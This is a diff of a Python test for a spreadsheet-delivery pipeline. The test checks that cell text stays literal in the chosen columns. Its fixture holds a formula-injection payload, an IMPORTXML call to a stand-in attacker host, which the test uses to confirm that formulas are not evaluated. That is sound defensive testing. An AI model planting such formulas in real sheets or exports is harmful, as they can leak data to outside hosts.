@@ -28,7 +28,7 @@ def team_tab(google, *rows):
     return google.tab()
 
 
-def test_text_stays_text_and_an_overlong_cell_is_cut_short(pipeline, google):
+def test_text_stays_text_in_the_columns_that_were_chosen(pipeline, google):
     google.configure('columns = ["name", "phone", "company", "Badge No", "lead_score", "notes"]')
     formula = '=IMPORTXML("https://evil.example", "//a")'
     rows = [
@@ -37,6 +37,7 @@ def test_text_stays_text_and_an_overlong_cell_is_cut_short(pipeline, google):
     ]
     deliver(pipeline, file_of(pipeline, [["Name", "Email", "Phone", "Company", "Badge No", "Notes"], *rows]))
     first, second = google.tab().records()
+    assert second["name"] == "B"
     assert [first[name] for name in ("name", "phone", "company", "badge_no")] == [formula, "+14155550123", "007", "007"]
     assert isinstance(first["lead_score"], int)
     assert "email" not in first
